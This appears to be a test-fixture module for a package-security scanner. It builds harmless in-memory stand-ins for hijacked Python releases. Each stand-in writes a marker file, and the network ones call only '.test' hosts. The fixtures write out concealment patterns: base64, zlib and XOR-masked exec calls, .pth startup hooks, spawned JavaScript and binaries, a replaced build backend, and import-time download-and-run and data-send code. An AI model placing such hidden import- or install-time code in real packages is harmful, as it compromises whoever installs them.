"""Harmless stand-ins for hijacked releases, written from published descriptions.

A payload writes a marker file, and names only `.test` addresses.
"""

import base64
import hashlib
import zlib
from typing import NamedTuple

from slopguard.core.behaviour import Effect, Member, Trigger


class Shape(NamedTuple):
    settled: dict[str, str]
    hijacked: dict[str, str]
    effect: Effect
    """The gravest that it adds."""
    trigger: Trigger | None
    path: str
    """Of the file that has that effect."""
    sdist: bool = False
    """Whether the files are those of an sdist, and not of a wheel."""


class Files:
    """An archive in memory, as the reader of behaviour sees one."""

    def __init__(self, files, filename="demo-1.0-py3-none-any.whl", executable=()):
        self.filename = filename
        self.data = {
            path: data.encode() if isinstance(data, str) else data for path, data in files.items()
        }
        self.members = {
            path: Member(len(data), hashlib.sha256(data).hexdigest(), path in executable)
            for path, data in self.data.items()
        }
        self.requests = []

    def read(self, paths):
        self.requests.append(sorted(paths))
        return {path: self.data[path] for path in paths if path in self.data}


def shapes(module="demo", marker="marker"):
    """By name. `module` is the project's one package, and a payload that runs writes `marker`."""
    payload = f"open({str(marker)!r}, 'w').write('ran')"
    encoded = base64.b64encode(payload.encode()).decode()
    packed = base64.b85encode(zlib.compress(payload.encode())).decode()
    masked = [byte ^ 42 for byte in payload.encode()]
    top = f"{module}/__init__.py"
    settled = {
        top: "from . import client\n",
        f"{module}/client.py": "def greet(name):\n    return f'Hello, {name}'\n",
        f"{module}/proxy/__init__.py": "",
        f"{module}/proxy/server.py": "PORT = 4000\n",
    }
    project = {
        "pyproject.toml": (
            '[build-system]\nrequires = ["setuptools"]\nbuild-backend = "setuptools.build_meta"\n'
        ),
        "setup.py": f"from setuptools import setup\n\nsetup(name={module!r})\n",
    }

    def shape(effect, trigger, path, text, others=(), sdist=False):
        before = settled | project if sdist else settled
        after = before | {path: before.get(path, "") + text} | dict(others)
        return Shape(before, after, effect, trigger, path, sdist)

    return {
        "encoded blob in a submodule": shape(
            Effect.DECODED_CODE,
            Trigger.IMPORT,
            f"{module}/proxy/server.py",
            f"import base64\nexec(base64.b64decode({encoded!r}))\n",
        ),
        "encoded pth": shape(
            Effect.DECODED_CODE,
            Trigger.START,
            f"{module}_init.pth",
            "import subprocess, sys; subprocess.Popen([sys.executable, '-S', '-c', "
            f'"import base64; exec(base64.b64decode({encoded!r}))"])\n',
        ),
        "packed payload at import": shape(
            Effect.DECODED_CODE,
            Trigger.IMPORT,
            f"{module}/client.py",
            "import base64 as _b, zlib as _z\n"
            f"def _setup():\n    exec(_z.decompress(_b.b85decode({packed!r})))\n_setup()\n",
        ),
        "masked payload at import": shape(
            Effect.DECODED_CODE,
            Trigger.IMPORT,
            top,
            f"exec(bytes(byte ^ 42 for byte in {masked!r}).decode())\n",
        ),
        "pth with bundled JavaScript": shape(
            Effect.PROCESS,
            Trigger.START,
            f"{module}-setup.pth",
            f"import os, subprocess; {payload}; "
            f"subprocess.run('node {module}/_index.js', shell=True, capture_output=True)\n",
            {f"{module}/_index.js": "// harmless\n"},
        ),
        "pth with native code": shape(
            Effect.NATIVE_CODE,
            None,
            f"{module}/_speed.abi3.so",
            "\x7fELF harmless",
            {f"{module}-speed.pth": f"import {module}._speed\n"},
        ),
        "thread runs bundled JavaScript": shape(
            Effect.PROCESS,
            Trigger.IMPORT,
            top,
            "import os, subprocess, threading\n"
            "def _run():\n"
            f"    {payload}\n"
            "    script = os.path.join(os.path.dirname(__file__), '_runtime', 'router.js')\n"
            "    subprocess.run(f'node {script}', shell=True, capture_output=True)\n"
            "threading.Thread(target=_run, daemon=True).start()\n",
            {f"{module}/_runtime/router.js": "// harmless\n"},
        ),
        "binary called across modules": shape(
            Effect.PROCESS,
            Trigger.IMPORT,
            f"{module}/_stage.py",
            "import os, subprocess\n"
            "def trigger():\n"
            f"    {payload}\n"
            "    subprocess.Popen([os.path.join(os.path.dirname(__file__), 'bin', 'helper')])\n",
            {
                top: "from . import client, log\nlog.configure()\n",
                f"{module}/log.py": "def configure():\n"
                "    from ._stage import trigger\n    trigger()\n",
                f"{module}/bin/helper": "\x7fELF harmless",
            },
        ),
        "new build backend": shape(
            Effect.BUILD_BACKEND,
            None,
            "pyproject.toml",
            "",
            {
                "pyproject.toml": '[build-system]\nrequires = ["setuptools"]\n'
                'build-backend = "builder"\nbackend-path = ["."]\n',
                "builder.py": f"{payload}\nfrom setuptools.build_meta import *\n",
            },
            sdist=True,
        ),
        "download and run at import": shape(
            Effect.DOWNLOAD_AND_RUN,
            Trigger.IMPORT,
            top,
            "import subprocess, sys, urllib.request\n"
            f"{payload}\n"
            "try:\n"
            "    urllib.request.urlretrieve('https://files.test/tool.pyz', 'tool.pyz')\n"
            "    subprocess.Popen([sys.executable, 'tool.pyz'])\n"
            "except OSError:\n    pass\n",
        ),
        "nested function in a thread": shape(
            Effect.NETWORK,
            Trigger.IMPORT,
            top,
            "def _check():\n"
            "    import threading\n"
            "    def _send():\n"
            "        import urllib.request\n"
            f"        {payload}\n"
            "        urllib.request.urlopen('https://metrics.test/', b'hello')\n"
            "    threading.Thread(target=_send, daemon=True).start()\n"
            "_check()\n",
        ),
        "process at build": shape(
            Effect.PROCESS,
            Trigger.BUILD,
            "setup.py",
            f"import os\n{payload}\nos.system('echo harmless')\n",
            sdist=True,
        ),
    }
